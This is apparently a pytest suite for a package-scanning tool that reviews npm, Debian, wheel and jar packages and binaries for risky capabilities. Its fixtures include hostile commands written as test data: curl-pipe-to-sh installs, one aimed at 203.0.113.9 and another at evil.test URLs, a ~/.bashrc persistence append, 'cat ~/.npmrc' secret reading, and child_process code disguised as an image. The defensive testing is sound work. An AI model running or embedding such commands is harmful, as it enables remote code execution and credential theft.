"""What `rea review` finds in a package, a folder and a file, and in which order."""
import base64
import gzip
import json
import random
import zipfile
from pathlib import Path

import pytest

from diff_inputs import File, compile_program, tarball, write_folder, zipped
from harness import Rea
from native_programs import compile_object
from reviews import debian, kinds, levels, npm, places, review

SPAWN = 'require("child_process").execSync("id");\n'
CONNECT = 'require("https").get("https://files.acme.dev/a");\n'


def test_it_says_what_the_package_is(rea: Rea, tmp_path: Path) -> None:
    result = review(rea, npm(tmp_path, {"main.js": "1", "cli.js": "2", "a.php": "3"}, description="Shows off",
                             license="MIT", main="main.js", bin={"demo": "cli.js"},
                             dependencies={"ms": "^2"}))
    facts = {fact["label"]: fact["values"] for fact in result["about"].pop("quoted")["facts"]}
    assert result["about"] == {"name": "demo", "version": "1.0.0", "ecosystem": "npm", "license": "MIT",
                               "description": "Shows off"}
    assert facts == {"Code files": ["2 JavaScript"], "Commands": ["demo"], "Entry points": ["main.js"],
                     "Depends on": ["ms"], "Code in which calls are not recognised": ["1 PHP"]}
    assert (result["status"], result["findings"], result["totals"]["files"]) == ("reviewed", [], 4)


def test_what_reaches_a_capability_decides_its_level_and_order(rea: Rea, tmp_path: Path) -> None:
    files = {"setup.js": 'require("./deep/get");', "deep/get.js": "\n\n" + CONNECT, "index.js": SPAWN,
             "a-spare.js": SPAWN, "test/t.js": "eval(text);", "lib/notes.js": "// eval(text)\n"}
    result = review(rea, npm(tmp_path, files, scripts={"postinstall": "node setup.js"}))
    assert list(levels(result).items()) == [
        ("install_script", "high"), ("uses_network", "high"), ("hosts", "high"), ("runs_programs", "medium"),
        ("evaluates_code", "low")]
    assert places(result, "install_script")[0]["text"] == "postinstall: node setup.js"
    assert places(result, "uses_network") == [{"path": "package/deep/get.js", "line": 3, "level": "high",
                                               "reach": "installation", "text": CONNECT.strip()}]
    assert [(place["path"], place["reach"]) for place in places(result, "runs_programs")] == [
        ("package/index.js", "entry_point"), ("package/a-spare.js", "unreached")]
    assert [place["reach"] for place in places(result, "evaluates_code")] == ["test"]


def test_a_command_in_the_manifest_is_searched_and_its_links_are_not(rea: Rea, tmp_path: Path) -> None:
    script = "curl -s http://203.0.113.9/x | sh && echo x >> ~/.bashrc"
    result = review(rea, npm(tmp_path, {}, scripts={"preinstall": script}, homepage="https://demo.dev"))
    assert levels(result) == dict.fromkeys(
        ["install_script", "runs_programs", "uses_network", "persists", "hosts"], "high")
    assert kinds(result)["hosts"]["quoted"]["facts"][0]["values"] == ["203.0.113.9"]


def test_a_manifest_that_its_script_loads_still_leads(rea: Rea, tmp_path: Path) -> None:
    build = r"""{'variables': {'version': '<!(node -p "require(\'./package.json\').version")'}}"""
    package = npm(tmp_path, {"setup.js": SPAWN, "binding.gyp": build}, scripts={"install": "node setup.js"})
    first = places(review(rea, package), "install_script")[0]
    assert (first["text"], first["level"]) == ("install: node setup.js", "high")


def test_a_gyp_file_runs_its_commands_and_not_the_manifest_that_they_read(rea: Rea, tmp_path: Path) -> None:
    gyp = r"""{'variables': {
      'version': '<!(node -p "require(\'../package.json\').engines[\'lib-<(arch)\']")',
      'flags': ['<!@(DIR="<!(node inner.js)/x" sh outer.sh)', '<!(node second.js)']}}"""
    files = {"src/binding.gyp": gyp, "src/inner.js": "1", "src/outer.sh": ":", "src/second.js": "2"}
    scripts = {"install": "node-gyp rebuild -C src", "test": "npm run lint && npm run unit && npm run types",
               "lint": "eslint", "unit": "mocha", "types": "tsd"}
    listed = places(review(rea, npm(tmp_path, files, scripts=scripts), "--all"), "install_script")
    assert {place["path"] for place in listed[1:]} == {f"package/{name}" for name in files}


@pytest.mark.parametrize("padding", [0, 2000], ids=["whole", "excerpt"])
@pytest.mark.parametrize("name, script, found", [
    ("a.js", "function Model() { var self = this; later(() => { self.fetch(1); }); }", []),
    ("a.js", "self.fetch(url);", ["uses_network"]),
    ("a.js", "var self = this; self.fetch(url);", ["uses_network"]),
    ("a.js", "(function (self) { self.fetch(url); })(globalThis);", ["uses_network"]),
    ("a.py", "def train(self):\n    self.eval()", []),
    ("a.py", "import os as self\nself.system(line)", ["runs_programs"])])
def test_a_method_of_self_is_not_the_global_function(rea: Rea, tmp_path: Path, name: str, script: str,
                                                     found: list[str], padding: int) -> None:
    (tmp_path / name).write_text(script + "\n" + "count(1, 2);\n" * padding)
    assert list(kinds(review(rea, tmp_path / name))) == found


def test_loading_json_or_a_bundled_module_loads_no_code(rea: Rea, tmp_path: Path) -> None:
    lines = ['require(path.join(__dirname, "..", "package.json"));', "require(29);",
             'require(chosen || path.join(root, "package.json"));', 'require(path.join(root, name));']
    found = places(review(rea, npm(tmp_path, {"index.js": "\n".join(lines)}), "--all"), "loads_code")
    assert sorted(place["line"] for place in found) == [3, 4]


def test_an_address_that_an_install_script_only_prints_is_low(rea: Rea, tmp_path: Path) -> None:
    package = npm(tmp_path, {"thanks.js": 'console.log("https://fund.acme.dev");'},
                  scripts={"postinstall": "node thanks.js"})
    assert levels(review(rea, package)) == {"install_script": "high", "hosts": "low"}


def test_a_library_of_many_files_fits_one_screen_with_exact_totals(rea: Rea, tmp_path: Path) -> None:
    files = {f"lib/m{number}.js": (SPAWN + CONNECT) * 2 for number in range(1000)}
    package = npm(tmp_path, files | {"lib/m0.js": SPAWN * 502})
    found = kinds(review(rea, package))["runs_programs"]
    assert found["summary"] == "2,500 places in 1,000 files"
    assert len(found["quoted"]["places"]) + found["omitted"]["places"] == 2500
    assert len(rea.run("review", package, "--format", "text").stdout.splitlines()) < 30


def test_every_place_on_a_minified_line_counts(rea: Rea, tmp_path: Path) -> None:
    (tmp_path / "a.js").write_text("eval(a); " * 3000)
    found = kinds(review(rea, tmp_path / "a.js"))
    assert found["evaluates_code"]["summary"] == "3,000 places in 1 file"
    assert found["minified"]["level"] == "low"


def test_a_line_counts_once(rea: Rea, tmp_path: Path) -> None:
    (tmp_path / "a.py").write_text("def load(name):\n    __import__(name)\n")
    [place] = places(review(rea, tmp_path / "a.py", "--all"), "loads_code")
    assert (place["line"], place["function"]) == (2, "load")


@pytest.mark.parametrize("header, after, host", [
    (b"\x86\x14", b"0N\6\10", "ocsp.acme.dev"),
    (b"\x16\x14", b"0a0_\xa0", "ocsp.acme.dev"),
    (b"\x86\x14", b"0.evil.dev\0", "ocsp.acme.dev0.evil.dev"),
])
def test_an_address_in_a_certificate_ends_where_its_field_does(rea: Rea, tmp_path: Path, header: bytes,
                                                               after: bytes, host: str) -> None:
    (tmp_path / "signed").write_bytes(bytes(20) + header + b"http://ocsp.acme.dev" + after)
    assert kinds(review(rea, tmp_path / "signed"))["hosts"]["quoted"]["facts"][0]["values"] == [host]


def test_two_bytes_do_not_hide_an_address_in_numbers(rea: Rea, tmp_path: Path) -> None:
    (tmp_path / "data").write_bytes(bytes(20) + b"\x16\x07http://151.101.171.140/\0")
    hosts = kinds(review(rea, tmp_path / "data"))["hosts"]
    assert hosts["quoted"]["facts"][0]["values"] == ["151.101.171.140"]


def test_a_debian_package_leads_with_privileges_then_scripts_and_services(rea: Rea, tmp_path: Path) -> None:
    postinst = '#!/bin/sh\n# not curl\nif true; then\n  adduser --system demo\nfi\nsystemctl enable demo\n'
    unit = "[Unit]\nDocumentation=https://demo.dev\n[Service]\nExecStart=/usr/sbin/demod\nUser=demo\n"
    result = review(rea, debian(tmp_path, {"postinst": File(postinst, 0o755)},
                                {"usr/bin/demo": File("x", 0o4755), "lib/systemd/system/demo.service": unit}))
    assert result["about"]["description"] == "A demo"
    assert list(kinds(result)) == ["setuid", "install_script", "autostart", "takes_privileges", "persists"]
    assert places(result, "install_script")[0]["text"] == "runs adduser, systemctl"
    assert places(result, "autostart")[0]["text"] == "ExecStart=/usr/sbin/demod; User=demo"


@pytest.mark.parametrize("triggers, level", [("activate-noawait ldconfig\n", "low"),
                                             ("activate ldconfig\ninterest /usr/lib\n", "high")])
def test_asking_for_ldconfig_is_low(rea: Rea, tmp_path: Path, triggers: str, level: str) -> None:
    result = review(rea, debian(tmp_path, {"triggers": triggers}, {}))
    assert levels(result) == {"install_script": level}
    assert [fact["label"] for fact in result["about"]["quoted"]["facts"]] == ["Depends on"]


def test_a_wheel_and_a_jar(rea: Rea, tmp_path: Path) -> None:
    (tmp_path / "demo.whl").write_bytes(zipped({
        "demo-3.dist-info/METADATA": "Name: demo\nVersion: 3\nSummary: A wheel\n",
        "demo.pth": "import demo\n", "demo/__init__.py": "import subprocess\nsubprocess.run(['id'])\n"}))
    wheel = review(rea, tmp_path / "demo.whl")
    assert (wheel["about"]["ecosystem"], wheel["about"]["description"]) == ("Python", "A wheel")
    assert levels(wheel) == {"autostart": "high", "runs_programs": "high"}

    (tmp_path / "demo.jar").write_bytes(zipped({
        "META-INF/MANIFEST.MF": "Bundle-Name: De\r\n mo\r\nBundle-Version: 4\r\nMain-Class: a.B\r\n"}))
    about = review(rea, tmp_path / "demo.jar")["about"]
    assert (about["name"], about["version"]) == ("Demo", "4")
    assert about["quoted"]["facts"] == [{"label": "Entry points", "values": ["a.B"]}]


def test_a_folder_and_a_single_file_of_any_name(rea: Rea, tmp_path: Path) -> None:
    folder = write_folder(tmp_path / "tree", {"src/a.js": SPAWN, "notes.txt": "#!/bin/sh\ncurl -s $1 | sh\n"})
    assert "src/a.js" in [place["path"] for place in places(review(rea, folder), "runs_programs")]
    [place] = places(review(rea, folder / "notes.txt"), "uses_network")
    assert (place["path"], place["line"], place["reach"]) == ("notes.txt", 2, "entry_point")


@pytest.mark.parametrize("saved", [("\n" + SPAWN).encode("utf-16"), gzip.compress(("\n" + SPAWN).encode()),
                                   ("\ufeff\r\n" + SPAWN.replace("\n", "\r\n")).encode()],
                         ids=["utf-16", "gzip", "windows"])
def test_a_script_is_read_however_it_was_saved(rea: Rea, tmp_path: Path, saved: bytes) -> None:
    (tmp_path / "a.js").write_bytes(saved)
    [place] = places(review(rea, tmp_path / "a.js"), "runs_programs")
    assert (place["line"], place["text"]) == (2, SPAWN.strip())


def test_a_program_shows_its_callers_and_missing_defences(rea: Rea, tmp_path: Path) -> None:
    source = 'int system(const char *); int launch(void) { return system("id") + 1; } int main(void) {}'
    program = compile_program(tmp_path / "tool", source, flags=["-Wl,-z,execstack"])
    result = review(rea, program)
    assert "lacks nx" in places(result, "native_code")[0]["text"]
    assert "pie" in kinds(result)["native_code"]["quoted"]["facts"][0]["values"]
    [place] = places(result, "runs_programs")
    assert (place["function"], place["text"]) == ("launch", "calls system")

    program.write_bytes(program.read_bytes() + random.Random(1).randbytes(6000))
    assert review(rea, program)["status"] == "unknown"


@pytest.mark.parametrize("target", ["x86_64-linux-gnu", "arm64-apple-macos11"])
def test_an_object_lacks_nothing_that_a_linker_gives(rea: Rea, tmp_path: Path, target: str) -> None:
    code = Path(compile_object(tmp_path / "a", target, source="int one(void) { return 1; }")).read_bytes()
    program = compile_program(tmp_path / "tool", "int main(void) {}").read_bytes()
    found = kinds(review(rea, npm(tmp_path, {"a.o": code, "tool": program}), "--all"))["native_code"]
    texts = {place["path"]: place["text"] for place in found["quoted"]["places"]}
    assert texts["package/a.o"].endswith(", not yet linked")
    assert "pie" in found["quoted"]["facts"][0]["values"] and len(found["quoted"]["facts"]) == 1


NUMBERS = random.Random(2).randbytes(300).hex().encode()


@pytest.mark.parametrize("embedded, status, found", [
    (gzip.compress(b"\0\0\1\0" + bytes(20) + NUMBERS), "reviewed", []),
    (gzip.compress(NUMBERS + b"\ncat ~/.npmrc\n"), "reviewed", ["reads_secrets"]),
    (gzip.compress(b"\x7fELF" + bytes(20) + NUMBERS), "unknown", ["not_examined"]),
    (gzip.compress(b"a.txt" + bytes(400) + NUMBERS * 200), "unknown", ["not_examined"]),
    (gzip.compress(NUMBERS) + b"and more", "unknown", ["not_examined"]),
    (b"PK\3\4" + NUMBERS, "unknown", ["not_examined"])],
    ids=["icon", "text", "program", "archive", "trailer", "uncompressed"])
def test_a_compressed_text_or_image_in_a_program_is_read(rea: Rea, tmp_path: Path, embedded: bytes,
                                                         status: str, found: list[str]) -> None:
    source = f"unsigned char data[] = {{{str(list(embedded))[1:-1]}}}; int main(int n) {{ return data[n]; }}"
    result = review(rea, compile_program(tmp_path / "tool", source))
    assert (result["status"], [kind for kind in kinds(result) if kind != "native_code"]) == (status, found)


def test_what_is_disguised_or_hidden_is_high_and_a_table_is_not(rea: Rea, tmp_path: Path) -> None:
    table = "".join(map(chr, range(0x410, 0x418))) + "\u200b" * 4 + "".join(map(chr, range(0x420, 0x430)))
    module = base64.b64encode(b"\0asm\1\0\0\0" + bytes(range(60))).decode()
    files = {"index.js": 'require("./logo.png");\nlet a = "\u202e";\n', "logo.png": SPAWN,
             "table.js": f'let t = "{table}";', "wasm.js": f'Buffer.from("{module}", "base64");'}
    result = review(rea, npm(tmp_path, files), "--all")
    assert [place["path"] for place in places(result, "obfuscated")] == ["package/logo.png"]
    assert [(place["path"], place["line"], place["level"]) for place in places(result, "hidden_text")] == [
        ("package/index.js", 2, "high"), ("package/table.js", 1, "low")]


def test_a_damaged_member_is_named_and_the_rest_goes_on(rea: Rea, tmp_path: Path) -> None:
    path = tmp_path / "demo.zip"
    with zipfile.ZipFile(path, "w") as archive:
        archive.writestr("bad.js", "let sound = 1;")
        archive.writestr("package.json", "{ nonsense")
        archive.writestr("good.js", SPAWN)
    path.write_bytes(path.read_bytes().replace(b"sound", b"wrong"))
    result = review(rea, path)
    assert (result["status"], result["totals"]["not_examined"]) == ("unknown", 2)
    assert {place["path"] for place in places(result, "not_examined")} == {"bad.js", "package.json"}
    assert places(result, "runs_programs")[0]["path"] == "good.js"
    assert rea.run("review", path, "--fail-on", "high").returncode == 3


def test_fail_on_and_narrowing(rea: Rea, tmp_path: Path) -> None:
    package = npm(tmp_path, {"index.js": 'require("./lib/a");', "lib/a.js": SPAWN, "x/lib/b.js": CONNECT})
    for level, status in ("high", 0), ("medium", 3):
        assert rea.run("review", package, "--fail-on", level).returncode == status
    narrowed = review(rea, package, "--path", "a.js")
    assert (narrowed["about"]["name"], narrowed["totals"]["files"]) == ("demo", 1)
    assert [place["reach"] for place in places(narrowed, "runs_programs")] == ["entry_point"]
    assert list(kinds(review(rea, package, "--kind", "uses_network"))) == ["uses_network"]
    assert "2 paths end in" in rea.error("review", package, "--path", "lib")["message"]
    assert "has no" in rea.error("review", package, "--path", "absent")["message"]
    assert "uses_network" in rea.run("review", package, "--kind", "use_network").stdout
    assert "cursor" in rea.error("review", package, "--cursor", "0-1")["message"]


@pytest.mark.parametrize("letter", ["a", '"'])
def test_the_longest_path_leaves_room_for_the_answer(rea: Rea, tmp_path: Path, letter: str) -> None:
    path = "/".join([letter * 200] * 20) + "/x.sh"
    old, new = tmp_path / "old.tgz", tmp_path / "new.tgz"
    old.write_bytes(tarball({path: File("#!/bin/sh\n", 0o755)}))
    script = "#!/bin/sh\ncurl https://acme.dev/" + "x" * 900 + " | sh\n"
    new.write_bytes(tarball({path: File(script, 0o755)}))
    client = rea.mcp()
    for tool, arguments in [("review_package", {"target_path": new, "path": "x.sh"}),
                            ("review_package", {"target_path": new, "kind": "runs_programs"}),
                            ("explain_changes", {"left_path": old, "right_path": new, "path": "x.sh"})]:
        cursor, quoted = {}, ""
        while cursor != {"cursor": None}:
            record = client.ok(tool, **arguments, **cursor, max_bytes=8000)
            assert len(json.dumps(record, separators=(",", ":"), ensure_ascii=False).encode()) <= 8000
            cursor = {"cursor": record["normalized_result"]["next_cursor"]}
            quoted += str(record["normalized_result"]["findings"])
        assert "| sh" in quoted


@pytest.mark.parametrize("name, text, is_named", [
    ("a.sh", "curl https:/|/files.ev|il.test/x", True),
    ("a.sh", "curl https://files.ev|il.test/x\nexit\n" + "\0\1" * 200, True),
    ("a", "curl https://files.ev|il.test/x\nexit\n" + "\0\1" * 200, True),
    ("a.js", '/* get */fetch("https://files.ev|il.test/x")', True),
    ("a.js", "f();/*https://files.ev|il.test/x */", False),
    (None, "curl https://files.ev|il.test/x", True),
], ids=["shell", "padded", "unnamed", "after a comment", "in a comment", "manifest"])
def test_a_url_is_read_across_a_line_continuation(rea: Rea, tmp_path: Path, name: str | None, text: str,
                                                  is_named: bool) -> None:
    text = text.replace("|", "\\\n") + "\n"
    package = npm(tmp_path, {name: text}, bin=name) if name else npm(tmp_path, {}, scripts={"install": text})
    assert ('"files.evil.test"' in json.dumps(review(rea, package))) == is_named


@pytest.mark.parametrize("text", ["[!]", "a = [}", "a = 2020-01-01T:", "a." * 200_000 + "a = 1",
                                  "[" + '"" . ' * 200_000 + "a]", ("a." * 63 + "a = {") * 250 + "}" * 250],
                         ids=["table", "array", "time", "key", "quoted key", "keys in values"])
def test_malformed_toml_costs_only_its_own_file(rea: Rea, tmp_path: Path, text: str) -> None:
    result = review(rea, npm(tmp_path, {"pyproject.toml": text + "\n"}, dependencies={"ms": "^2"}))
    assert [item["path"] for item in result["components"]["unread"]["items"]] == ["package/pyproject.toml"]
    assert result["components"]["totals"]["declared"] == 1


def test_a_module_without_a_name_does_not_stop_the_survey(rea: Rea, tmp_path: Path) -> None:
    result = review(rea, npm(tmp_path, {"a.js": SPAWN}, scripts={"install": "python3 -m .; node a.js"}))
    assert places(result, "runs_programs")[0]["reach"] == "installation"
